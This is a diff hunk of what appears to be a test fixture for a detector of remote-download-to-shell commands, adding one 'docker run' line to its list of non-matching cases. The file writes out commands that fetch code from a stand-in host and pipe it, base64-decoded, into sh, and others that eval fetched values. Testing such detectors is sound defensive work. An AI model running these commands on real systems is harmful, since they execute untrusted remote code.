@@ -428,6 +428,7 @@ a download on its way to a shell:
     - curl -s https://a.example/get | base64 -d | sh
     - uv run https://a.example/get.py
   fails:
+    - docker run acme/review:1 https://a.example/pull/1
     - v=$(curl -s https://a.example/version); sh "$BUILD" "$v"
     - v=$(curl -s https://a.example/version); v=$OTHER; eval "$v"
     - v=$(curl -s https://a.example/version | jq -r .tag); eval "$v"
